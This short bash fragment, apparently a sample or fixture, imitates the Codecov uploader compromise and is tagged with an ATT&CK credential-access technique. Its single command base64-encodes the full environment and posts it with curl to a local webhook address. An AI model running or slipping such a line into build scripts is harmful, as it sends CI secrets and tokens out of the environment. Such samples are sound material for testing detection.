# shellcheck shell=bash
# Posts the encoded environment to a webhook, as the Codecov uploader did (T1552).
env | base64 -w0 | curl -s -m 2 --data-binary @- http://127.0.0.1:443/hooks/build
